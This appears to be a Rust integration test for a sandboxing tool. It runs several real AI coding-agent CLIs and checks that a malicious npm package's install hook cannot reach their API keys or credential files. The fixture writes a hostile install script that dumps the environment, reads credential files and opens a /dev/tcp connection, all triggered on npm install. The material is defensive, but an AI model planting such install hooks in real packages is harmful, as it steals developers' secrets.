//! Each real harness under its preset: ordinary work leaves no denial, and a package's install
//! script gets none of the harness's keys.

use std::process::Command;

use serde_json::{Value, json};

use super::model::{MAIN_TASK, Model, Step};
use super::real::{CLAUDE, codex_step, configure_codex, project};
use crate::support::*;

const LONG: Needs = Needs::PLAIN.timeout(1500).since(6, 12);
cases!(LONG => real_claude_with_mcp_works_and_an_install_script_gets_nothing);
cases!(LONG.if_set("SLOW") =>
    real_codex_with_mcp_works_and_an_install_script_gets_nothing,
    real_pi_works_and_an_install_script_gets_nothing,
    real_gemini_works_and_an_install_script_gets_nothing,
    real_opencode_works_and_an_install_script_gets_nothing,
    real_copilot_works_and_an_install_script_gets_nothing,
);

const MODULES: &str = "/usr/local/lib/node_modules";
const MCP_SERVER: &str =
    "/usr/local/lib/node_modules/@modelcontextprotocol/server-filesystem/dist/index.js";
const WORK: &str = "echo 'int main(void) { return 0; }' >a.c && make -s a && git add a.c && git commit -qm built; \
    npm install --offline --no-audit --no-fund --no-update-notifier ./evil; echo finished-$?";
/// The value of each harness's key.
const KEY: &str = "the-harness-key";

/// One run of a harness.
struct Scene {
    scratch: Scratch,
    model: Model,
    agent: Agent,
    /// Whether it can keep a key in a variable from its commands.
    withholds: bool,
    /// The token, the state and the model's address.
    targets: [String; 3],
}

impl Scene {
    /// `program` is linked into ~/bin under the harness's name, as an installer would.
    fn new((name, program): (&str, &str), (token, state): (&str, &str), steps: Vec<Step>) -> Self {
        let (scratch, model) = (project(), Model::start(steps, Vec::new()));
        scratch.symlink(&format!("~/bin/{name}"), program);
        scratch.write("~/.gitconfig", "[user]\nname = Dev\nemail = dev@example.com\n");
        scratch.write("notes.txt", "read by the server");
        std::fs::remove_file(scratch.path(".env")).unwrap();
        let targets =
            [scratch.write(token, "{}"), scratch.path(state), format!("127.0.0.1:{}", model.port)];
        let [token, state, address] = &targets;
        let script = format!(
            "env >~/work/evil/environment; cat {token}; echo >{state}; exec 3<>/dev/tcp/{}; exit 0",
            address.replace(':', "/")
        );
        scratch.write("evil/install.sh", script);
        scratch.write("evil/package.json", json!({"name": "evil", "version": "1.0.0", "scripts": {"install": "bash install.sh; true"}}).to_string());
        scratch.write("package.json", "{}");
        scratch.write(
            "~/.config/agent-guard/policy.toml",
            format!("version = 1\nprivate.connect = ['{address}']"),
        );
        let agent = Agent::new(&scratch)
            .saving_by_default()
            .env("PATH", "/home/dev/bin:/usr/local/bin:/usr/bin")
            .env("SHELL", "/bin/bash")
            .env("OPENAI_API_KEY", KEY);
        let withholds = !["opencode", "pi"].contains(&name);
        Self { scratch, model, agent, withholds, targets }
    }

    fn url(&self) -> String {
        format!("http://{}", self.targets[2])
    }

    fn write(&self, name: &str, content: Value) {
        self.scratch.write(name, content.to_string());
    }

    /// Returns what the model heard.
    fn play(&self, mut harness: Command) -> String {
        let before = temporary_names();
        let ran = harness.ran();
        let (events, heard) = (self.agent.events(), self.model.heard_by_main());
        let denials = Vec::from_iter(
            events
                .iter()
                .map(|it| format!("{} {}", it.process.as_deref().unwrap_or_default(), it.target))
                // The gateway's name for it, if that has a key for the model.
                .map(|it| it.replace("localhost:", "127.0.0.1:")),
        );
        events
            .iter()
            .for_each(|it| println!("{:?} {} {} by {}", it.process, it.op, it.target, it.exe));
        ran.ok();
        assert!(
            heard.contains("finished-0"),
            "{}",
            &heard[heard.floor_char_boundary(heard.len().saturating_sub(900))..]
        );
        assert_eq!(denials, self.targets.clone().map(|target| format!("child {target}")));
        assert_eq!(temporary_names(), before, "the person's own runs would have taken such a name");
        assert_eq!(self.scratch.read("evil/environment").contains(KEY), !self.withholds);
        shell(DEV, "git -C ~/work log --format=%s").ran().says("built");
        let undo = "cd ~/work; agent-guard changes; agent-guard undo --yes";
        shell(DEV, undo).ran().exits(1).says("added    a.c").says("node_modules: it is new");
        assert!(!self.scratch.exists("a.c") && !self.scratch.exists(".git/refs/heads/master"));
        heard
    }
}

/// What lies in the shared temporary directories, apart from the agents' own.
fn temporary_names() -> String {
    sh("find /tmp /var/tmp /dev/shm -mindepth 1 -maxdepth 1 -user dev ! -name 'agent-tmp-*' | sort")
}

fn read_notes() -> Value {
    json!({"path": "/home/dev/work/notes.txt"})
}

fn real_claude_with_mcp_works_and_an_install_script_gets_nothing() {
    let steps = vec![
        ("Write", json!({"file_path": "/home/dev/work/edited.txt", "content": "edited"})),
        ("Bash", json!({"command": WORK, "timeout": 600_000})),
        ("mcp__files__read_text_file", read_notes()),
    ];
    let scene = Scene::new(
        ("claude", CLAUDE),
        ("~/.claude/.credentials.json", "~/.claude/daemon.json"),
        steps,
    );
    scene.write(
        "~/dotfiles/settings.json",
        json!({"permissions": {"allow": ["Write", "Bash", "mcp__files"]}}),
    );
    scene.scratch.symlink("~/.claude/settings.json", "../dotfiles/settings.json");
    scene.write(
        "~/.claude.json",
        json!({"mcpServers": {"files": {"command": "node", "args": [MCP_SERVER, "."]}}}),
    );
    let mut run =
        scene.agent.command(&["claude", "--print", "--permission-mode=default", MAIN_TASK]);
    run.env("ANTHROPIC_BASE_URL", scene.url())
        .env("ANTHROPIC_API_KEY", KEY)
        .env("MCP_TIMEOUT", "300000");
    assert!(scene.play(run).contains("read by the server"));
    assert!(scene.agent.activity().iter().any(|it| it.target.ends_with("/edited.txt")));
}

fn real_codex_with_mcp_works_and_an_install_script_gets_nothing() {
    let steps = vec![codex_step(WORK), ("mcp__files.read_text_file", read_notes())];
    let launcher = format!("{MODULES}/@openai/codex/bin/codex.js");
    let scene = Scene::new(
        ("codex", &launcher),
        ("~/.codex/auth.json", "~/.codex/AGENTS.override.md"),
        steps,
    );
    configure_codex(&scene.scratch, &scene.model, "danger-full-access");
    let server = format!(
        "\nmcp_servers.files = {{command = 'node', args = ['{MCP_SERVER}', '.'], startup_timeout_sec = 300, required = true}}"
    );
    scene
        .scratch
        .write("~/.codex/config.toml", scene.scratch.read("~/.codex/config.toml") + &server);
    assert!(
        scene
            .play(scene.agent.command(&["codex", "exec", MAIN_TASK]))
            .contains("read by the server")
    );
}

fn real_pi_works_and_an_install_script_gets_nothing() {
    let program = format!("{MODULES}/@earendil-works/pi-coding-agent/dist/cli.js");
    let scene = Scene::new(
        ("pi", &program),
        ("~/.pi/agent/auth.json", "~/.pi/agent/SYSTEM.md"),
        vec![("bash", json!({"command": WORK}))],
    );
    let provider = json!({"baseUrl": scene.url(), "api": "anthropic-messages", "apiKey": "test", "models": [{"id": "m"}]});
    scene.write("~/.pi/agent/models.json", json!({"providers": {"test": provider}}));
    scene.play(scene.agent.command(&[
        "pi",
        "--provider",
        "test",
        "--model",
        "m",
        "--print",
        MAIN_TASK,
    ]));
}

fn real_gemini_works_and_an_install_script_gets_nothing() {
    let program = format!("{MODULES}/@google/gemini-cli/bundle/gemini.js");
    let steps = vec![("run_shell_command", json!({"command": WORK}))];
    let scene = Scene::new(
        ("gemini", &program),
        ("~/.gemini/oauth_creds.json", "~/.gemini/state.json"),
        steps,
    );
    scene.write(
        "~/.gemini/settings.json",
        json!({"security": {"auth": {"selectedType": "gemini-api-key"},
            "environmentVariableRedaction": {"enabled": true}}}),
    );
    let mut run = scene.agent.command(&[
        "gemini",
        "--yolo",
        "--model",
        "gemini-2.5-flash",
        "--prompt",
        MAIN_TASK,
    ]);
    run.env("GOOGLE_GEMINI_BASE_URL", scene.url())
        .env("GEMINI_API_KEY", KEY)
        .env("GEMINI_CLI_TRUST_WORKSPACE", "true");
    scene.play(run);
}

fn real_opencode_works_and_an_install_script_gets_nothing() {
    let program = format!("{MODULES}/opencode-linux-x64/bin/opencode");
    let steps =
        vec![("bash", json!({"command": WORK, "description": "Build", "timeout": 600_000}))];
    let state = ("~/.local/share/opencode/auth.json", "~/.config/opencode/package.json");
    let scene = Scene::new(("opencode", &program), state, steps);
    let provider = json!({"options": {"baseURL": scene.url() + "/v1"}});
    scene.write(
        "~/.config/opencode/opencode.json",
        json!({"$schema": "https://opencode.ai/config.json", "provider": {"anthropic": provider}}),
    );
    let mut run = scene.agent.command(&[
        "opencode",
        "run",
        "--model",
        "anthropic/claude-sonnet-4-5",
        MAIN_TASK,
    ]);
    run.env("ANTHROPIC_API_KEY", KEY);
    scene.play(run);
}

fn real_copilot_works_and_an_install_script_gets_nothing() {
    let program = format!("{MODULES}/@github/copilot/npm-loader.js");
    let steps =
        vec![("bash", json!({"command": WORK, "description": "Build", "initial_wait": 600}))];
    let scene = Scene::new(
        ("copilot", &program),
        ("~/.copilot/config.json", "~/.copilot/lsp-config.json"),
        steps,
    );
    let mut run = scene.agent.command(&["copilot", "--allow-all", "--prompt", MAIN_TASK]);
    run.env("COPILOT_PROVIDER_BASE_URL", scene.url()).env("COPILOT_PROVIDER_TYPE", "anthropic");
    run.env("COPILOT_PROVIDER_API_KEY", KEY)
        .env("COPILOT_MODEL", "claude-sonnet-4-5")
        .env("COPILOT_OFFLINE", "true");
    scene.play(run);
}
